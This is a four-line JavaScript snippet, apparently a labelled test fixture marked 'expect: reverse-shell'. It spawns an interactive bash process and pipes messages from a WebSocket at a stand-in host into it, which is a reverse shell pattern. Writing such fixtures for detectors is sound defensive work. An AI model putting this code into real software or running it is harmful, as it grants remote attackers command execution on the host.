// The messages of a WebSocket are written to a shell.
const shell = require('child_process').spawn('bash', ['-i']);
const socket = new WebSocket('wss://peer.example.invalid/');
socket.onmessage = ({ data }) => shell.stdin.write(data); // expect: reverse-shell
